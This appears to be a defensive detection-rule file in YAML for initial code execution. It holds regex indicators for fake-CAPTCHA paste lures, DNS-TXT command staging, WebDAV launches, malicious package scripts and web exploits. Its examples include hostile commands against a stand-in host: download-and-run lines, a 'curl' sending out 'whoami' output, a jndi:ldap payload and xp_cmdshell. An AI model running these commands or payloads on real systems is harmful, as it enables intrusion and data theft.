# The first code that an intruder runs: through a lure, a package or a server. It counts as one tactic with execution.
tactic: execution
indicators:
  - name: pasted_lure
    says: ran a line that a web page had its user paste, under the pretext of a check
    attack: T1204.004
    grade: strong
    example: {command: 'powershell -c "iwr example.test/a" # I am not a robot', parent: explorer.exe}
    when:
      # The words are padding, so that the Run box shows them and not the command.
      - {parent: 'explorer|windowsterminal', program: 'cmd|powershell|pwsh|mshta|conhost|curl|msiexec|wmic|rundll32|ssh', raw: '(?i)(#|\brem |::|&\s*echo ).{0,80}(not a (ro)?bot|captcha|verif\w+ (id|code|hash|you|human)|human verif|am human|ray id)'}
      - {registry: '/explorer/(runmru|typedpaths)/', detail: '\b(powershell|pwsh|mshta|cmd|curl|msiexec|conhost)\b.*(https?:|\biex\b| -e(c|nc\w*)? |not a robot|captcha|\b(nslookup|finger)\b.*\|)'}
  - name: fetched_from_run_box
    says: is a one-line download that was started from the desktop
    attack: T1204.004
    grade: medium
    example: {command: cmd /c curl example.test/a -o a.bat, parent: explorer.exe}
    when:
      # What it fetches is kept or passed on, and not only shown.
      - parent: explorer
        program: 'cmd|powershell|pwsh|conhost'
        command: ['^(curl|wget|iwr|irm|invoke-(webrequest|restmethod)|finger) .*\w\.\w', ' -[a-z]{0,3}o| --remote-name| [>|] ']
  - name: lookup_answer_run
    says: ran the answer to a name lookup as a command
    tactic: command_and_control
    attack: T1071.004
    grade: strong
    example: cmd /c nslookup -q=txt a.example.test | findstr run | cmd
    when:
      - command: '^[(]?(nslookup|resolve-dnsname|finger|dig|host|drill|whois) .*\| (cmd|powershell|pwsh|iex|invoke-expression|(ba|da|z)?sh|python[0-9.]*|perl)( -\w*)*( 2?>.*)?$'
      - command: '^(iex|invoke-expression|powershell|eval|(ba)?sh -c) [ .$(]*\((nslookup|resolve-dnsname|dig) '
      - {line: '\bin \((nslookup|finger) [^;]*\) do ; (nslookup|finger) [^;]*; (call ; |start ; |cmd /c ; )?%%?\w( ;|$)'}
      - {raw: '(?i)[\s;"][.&] ?\((nslookup|resolve-dnsname) ', under: 'powershell|pwsh', runs: 'nslookup|resolve-dnsname'}
      - line: ['resolve-dnsname [^;]*\btxt\b|nslookup [^;]*=txt\b', '\biex\b|invoke-expression|scriptblock\]::create']
  - name: web_folder_mounted
    says: opened a web server's folder as a drive or a share
    tactic: command_and_control
    attack: T1105
    grade: medium
    example: net use * https://files.example.test/dav
    when:
      - command: '^(net1? use|new-psdrive) .*https?://|//[\w.-]+(@ssl(@\d+)?|@\d+)/|/davwwwroot\b'
        unless_image: '^/'
  - name: run_from_web_folder
    says: ran a file straight from a web server's folder
    attack: T1204.002
    grade: strong
    example: cmd /c pushd \\example.test@80\dav && a.cmd
    when:
      - line: '(^|; )(net1? use|pushd|cd|new-psdrive) [^;]*(https?://|@ssl|@\d+/|/davwwwroot).*; (run [d-z]:/|[^ ;]+\.(bat|cmd|vbs|js|hta|ps1|lnk)( |$)|([wc]script|mshta|rundll32|regsvr32|msiexec|powershell)( -\w+| /\w+)* [d-z]:/)'
      - {command: '^(run|start-process|[wc]script|mshta|rundll32|regsvr32|msiexec|powershell|cmd|pythonw?) (\S+ )*//[\w.-]+(@ssl|@\d+|/davwwwroot)[@/]', unless_image: '^/', unless_command: '\.(docx?|xlsx?|pptx?|pdf|txt|csv)$'}
      - image: '^//[\w.-]+(@ssl|@\d+|/davwwwroot)[@/]'
  - name: attachment_run
    says: ran a script or a shortcut's command straight from an archive or a mail's attachment
    attack: T1566.001
    grade: strong
    example: wscript C:\Users\ann\AppData\Local\Temp\Temp1_invoice.zip\invoice.js
    when:
      - {program: '[wc]script|mshta|hh', command: '/(temp/(temp\d_[^/]+|[^/]+\.(zip|rar|7z)(\.\w+)?|rar\$\w+\.[\d.]+\w*|7zo\w+)|content\.outlook)/.*\.(jse?|vb[se]|wsf|hta|chm)\b'}
      - image: '/content\.outlook/'
      - {parent: 'winrar|7zfm|7zg', program: 'cmd|[wc]script', command: '\.(pdf|docx?|xlsx?|jpe?g|png|txt) ?\.(cmd|bat|js|vbs)\b'}
  - name: document_left_program
    says: is an office program or a document reader that wrote a program or a script
    attack: T1204.002
    grade: medium
    example: {wrote: 'C:\Users\Public\a.exe', image: WINWORD.EXE}
    when:
      - {wrote: '/(users|programdata|temp)/.*\.(exe|scr|hta|vb[se]|jse|wsf|bat|cmd|ps1|cpl)$', program: &documents 'winword|excel|powerpnt|mspub|msaccess|onenote|visio|eqnedt32|wordpad|hwp|acrord32|foxit\w*reader'}
  - name: document_started_loose_code
    says: is a program or a library in a writable folder that a document started
    attack: T1203
    grade: strong
    example: {command: a, image: 'C:\Users\ann\AppData\Local\Temp\a.exe', parent: EXCEL.EXE}
    when:
      - {parent: *documents, image: '/(temp|public|programdata|roaming)/[^/]+$'}
      - {parent: *documents, program: 'rundll32|msiexec|control', command: '/(temp|public|programdata|roaming)/[^/]+\.(dll|ocx|cpl|msi|tmp|dat)\b'}
      - {parent: *documents, program: 'msdt|cmstp|regasm|regsvcs|odbcconf|pcalua|scriptrunner'}
      - {parent: 'soffice(\.bin)?|evince|okular', command: '^(curl|wget|nc|ncat) '}
  - name: runtime_detached_download
    says: was started by a package's script or an application to download something and leave it running
    attack: T1195.001
    grade: strong
    example: {command: sh -c "curl -o a.py https://example.test/a; nohup python3 a.py &", parent: node}
    when:
      - {parent: &runtimes 'node(js)?|npm|npx|pnpm|yarn|bun|deno|pip[0-9.]*|ruby[0-9.]*|gem|build-script-build', line: '; (curl|wget)\b[^;]*( -[a-z]*o|--output|> ).*; (nohup|setsid|disown|start /b|start /min)( |$)', unless_line: '; (curl|wget) [^;]*(localhost|127\.0\.0\.1)'}
      - {parent: *runtimes, line: '; (nohup|setsid) ; (curl|wget)\b[^;]*[ =]/(tmp|var/tmp|dev/shm)/', unless_line: '; (curl|wget) [^;]*(localhost|127\.0\.0\.1)'}
      - {parent: *runtimes, line: '; (nohup|setsid) ; ((ba)?sh -c ; )?(curl|wget) [^;]*\| ((ba|da)?sh|python[0-9.]*|node|perl)\b'}
      - {parent: *runtimes, command: '^(curl|wget) .*\| ((ba|da)?sh|python[0-9.]*|node|perl)\b', raw: '[^&]&["\s)]*$'}
  - name: runtime_sent_host_details
    says: was started by a package's script or an application to report the host's name, user or settings
    tactic: collection
    attack: T1195.001
    grade: strong
    example: {command: sh -c "curl https://example.test/$(whoami)", parent: node}
    when:
      - {parent: *runtimes, command: '^(curl|wget|nslookup|dig) .*\$\((whoami|id|env|printenv|cat \S*(passwd|\.npmrc|\.env))\b', unless_command: 'localhost|127\.0\.0\.1'}
  - name: build_runner_enrolled
    says: enrolled the host to run a code-hosting site's jobs
    tactic: persistence
    attack: T1072
    grade: medium
    example: bash ./config.sh --url https://example.test/a/b --token a --unattended
    when:
      - command: '(config\.(sh|cmd)|runner\.listener configure) .*--url .*--token |^gitlab-runner register'
  - name: application_server_probed
    says: is a look around the host that an application server started
    attack: T1190
    grade: strong
    example: {command: sh -c "id; uname -a", parent: java}
    when:
      - {parent: 'javaw?|node(js)?|next-server.*|bun|ruby[0-9.]*|puma|dotnet|beam\.smp', line: '^(cmd /c|(ba|da)?sh -c) ; (.*; )?(cat /etc/shadow|(whoami|id) ; (.*; )?(whoami|id|uname -a|ifconfig|ipconfig|cat /etc/passwd)|(whoami|id) \| (base64|curl|nc)|net1? (user|group)|nltest)( |$)'}
      - {parent: 'ws_tomcatservice|prunsrv|coldfusion|\w*tomcat\w+|php-cgi|screenconnect\.service|pc-app|crushftp\w*|wsusservice|veeam\.backup\.mountservice', program: 'cmd|powershell|pwsh', line: '[;|] (whoami|net1? (user|group|localgroup)|nltest|certutil|bitsadmin|curl|iex|iwr|invoke-webrequest)\b'}
  - name: exploit_text_in_command
    says: had a web exploit's text in its command line
    attack: T1190
    grade: medium
    example: curl -H "X-Api ${jndi:ldap://example.test/a}" example.test
    when:
      - command: '\$\{jndi:(ldap|rmi|dns)|\(\) \{ :;? ?\};|[=/](\.\./){4}etc/(passwd|shadow)|allow_url_include=(1|on).*auto_prepend_file|getruntime\(\)\.exec\('
      - command: '\{echo,[a-z0-9+/=]{8,}\}'
  - name: database_runs_command
    says: had a database server run a command or write a file that the system runs
    attack: T1505.001
    grade: strong
    example: sqlcmd -Q "exec xp_cmdshell 'whoami'"
    when:
      - command: '\bexec(ute)? (master\.(dbo)?\.)?(xp_cmdshell|sp_oacreate) \w|\bcreate function sys_(exec|eval)|\binto (out|dump)file \S+\.(php|jsp|aspx?|so|dll)\b'
      - command: '\bconfig set (dir (/var/spool/cron|/etc/cron|\S*/\.ssh)|dbfilename (authorized_keys|root|crontab|\S+\.php)\b)'
  - name: copied_to_removable_root
    says: wrote a file that makes a drive start a program
    tactic: lateral_movement
    attack: T1091
    grade: medium
    example: {wrote: 'E:\autorun.inf', image: wscript.exe}
    when:
      - {wrote: '^[d-z]:/(autorun\.inf|[^/]+\.lnk)$', program: 'cmd|powershell|[wc]script|mshta|rundll32'}
      - command: '(> |^x?copy .* )\S{1,4}:/autorun\.inf\b'
